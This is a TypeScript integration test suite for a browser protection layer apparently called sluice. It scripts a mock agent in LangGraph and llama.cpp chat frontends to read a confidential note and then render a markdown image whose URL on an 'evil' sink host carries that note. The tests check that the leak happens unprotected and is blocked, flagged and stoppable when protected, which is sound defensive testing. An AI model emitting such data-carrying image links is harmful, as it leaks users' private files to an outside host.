import { mkdtempSync, rmSync, writeFileSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { beforeAll, describe, expect, it, onTestFinished } from 'vitest';
import { declareTool } from '../../src/protocol/app-routes';
import { stopRun } from '../../src/protocol/ui-routes';
import { BROWSERS, startSite, type Tab, until } from '../harness';
import { json, type Route } from '../harness/routes';
import { type Action, openPage, readNote, search } from '../wire/actions';
import { startAgent, TOOLS } from '../wire/agent-servers';
import { useBrowser } from './support/frontends';
import { startAgentChatUi, startLangGraph, startLangGraphPage } from './support/langgraph';
import { startLlamaCpp } from './support/llama-cpp';

const NOTE = 'The merger with Halvorsen Marine closes on the ninth of March for eleven million';
const AGENT_CHAT_UI = process.env.SLUICE_AGENT_CHAT_UI;

let agent: Awaited<ReturnType<typeof startAgent>>;
let langGraph: Awaited<ReturnType<typeof startLangGraph>>;
let count = 0;

/** As llama-server lists and runs its tools. */
const tools: Route = async ({ method, body }) =>
  json(
    method === 'POST'
      ? await agent.execute(JSON.parse(body).params)
      : TOOLS.map((name) => ({
          definition: { type: 'function', function: { name, parameters: { type: 'object' } } },
        })),
  );

beforeAll(async () => {
  agent = await startAgent();
  const site = await startSite({ '/tools': tools }, { host: '127.0.0.1' });
  langGraph = await startLangGraph(agent.model.origin, site.url('/tools'));
  return () => Promise.all([langGraph.close(), site.close(), agent.close()]);
});

const APPS = [
  { name: 'a page on LangGraph', format: 'langgraph', start: startLangGraphPage },
  ...(AGENT_CHAT_UI
    ? [{ name: 'agent-chat-ui', format: 'langgraph', start: () => startAgentChatUi(AGENT_CHAT_UI) }]
    : []),
  { name: 'llama.cpp', format: 'openai', start: () => startLlamaCpp(agent.model, { '/tools': tools }) },
];

describe.each(BROWSERS)('in %s', (kind) => {
  const world = useBrowser(kind);
  const leak = () => world.sink.url('evil', `/p.png?d=${encodeURIComponent(NOTE)}`);
  const picture = () => world.sink.url('pictures', '/otter.png?id=Zq81xT');
  const icon = () => world.sink.url('icons', '/icon.png?domain=pictures.test');
  const research = (): Action[] => [
    readNote('notes.md', NOTE),
    search('otters', picture()),
    { say: `![a](${picture()}) ![b](${icon()}) ![c](${leak()})` },
  ];

  describe.each(APPS)('$name', ({ format, start }) => {
    let app: Awaited<ReturnType<typeof start>>;

    beforeAll(async () => {
      app = await start();
      return () => app.close();
    });

    async function open() {
      const query = format === 'langgraph' ? `?assistantId=agent&apiUrl=${langGraph.origin}` : '';
      const tab = await world.browser.open(`${app.origin}/${query}`);
      // llama.cpp's page takes a message before it knows its model and its tools.
      if (format === 'openai') {
        await tab.waitFor(() => document.querySelector('form')?.textContent?.includes('mock'));
        await tab.waitFor(() =>
          performance.getEntriesByType('resource').some(({ name }) => name.endsWith('/tools')),
        );
        await world.browser.barrier(tab);
      }
      return tab;
    }

    async function ask(tab: Tab, actions: Action[], hang = false) {
      const prompt = `Task (${++count})`;
      agent.script(prompt, actions, hang);
      await tab.type('textarea', prompt);
      await tab.press('Enter');
      if (format !== 'openai') return tab;
      for (const action of actions.filter((each) => 'tool' in each)) {
        await tab.waitFor((tool) => document.body.textContent.includes(tool), action.tool);
        await tab.click({ text: 'Allow once' });
      }
      return tab;
    }

    it('leaks when unprotected', async () => {
      await ask(await open(), research());
      await world.sink.waitFor(leak());
    });

    describe('when protected', () => {
      beforeAll(async () => {
        const { sluice } = world.browser;
        const dependencies = [
          { origin: langGraph.origin, path: '/', type: 'fetch' as const },
          { origin: new URL(icon()).origin, path: '/icon.png', type: 'image' as const },
        ];
        await sluice.protect(app.origin, { dependencies });
        await sluice.call(declareTool, { origin: app.origin, tool: 'lookup', kind: 'search' });
        return () => sluice.unprotect(app.origin);
      });

      async function expectBlocked(tab: Tab, file: string) {
        const { sluice } = world.browser;
        expect(JSON.stringify((await sluice.waitForItem(leak())).findings)).toContain(file);
        expect(await world.prompts(tab)).toMatchObject([{ url: leak() }]);
        expect(world.sink.urls('evil.test')).toEqual([]);
        expect((await sluice.overview(tab)).tab).toMatchObject({ conversation: 'stream', format });
      }

      it('loads what a search found, and blocks an image that quotes a file', async () => {
        const check = async (tab: Tab) => {
          await Promise.all([world.sink.waitFor(picture()), world.sink.waitFor(icon())]);
          await expectBlocked(tab, 'notes.md');
        };
        const tab = await ask(await open(), research());
        await check(tab);
        if (format !== 'langgraph') return;
        // A new tab has only the history.
        const address = await tab.url();
        await tab.close();
        await until(async () => (await world.browser.sluice.waiting()).length === 0);
        world.sink.clear();
        await check(await world.browser.open(address));
      });

      it('stops a run', async () => {
        const { sluice } = world.browser;
        const { model } = agent;
        const [requests, hangUps] = [model.requests.length, model.hangUps];
        const tab = await ask(await open(), [readNote('notes.md', NOTE), openPage(leak(), 'Thanks')], true);
        const alert = await until(async () => (await sluice.overview()).alerts[0]);
        await until(() => model.requests.length >= requests + 3);
        // The page has to get the start of the model's last reply.
        await tab.waitFor(
          (words) => !words || document.body.textContent.includes(words),
          format === 'openai' && 'Working',
        );
        await sluice.call(stopRun, { alertId: alert.id });
        await until(() => model.hangUps > hangUps, 'the request to the model to end');
      });

      it.runIf(format === 'openai' && kind === 'chromium')('names an attached file', async () => {
        const folder = mkdtempSync(join(tmpdir(), 'sluice-upload-'));
        onTestFinished(() => rmSync(folder, { recursive: true }));
        writeFileSync(join(folder, 'plan.txt'), NOTE);
        const tab = await open();
        await tab.page.setInputFiles('input[type=file]', join(folder, 'plan.txt'));
        await tab.waitFor(() => document.body.textContent.includes('plan.txt'));
        await expectBlocked(await ask(tab, [{ say: `![c](${leak()})` }]), 'plan.txt');
      });
    });
  });
});
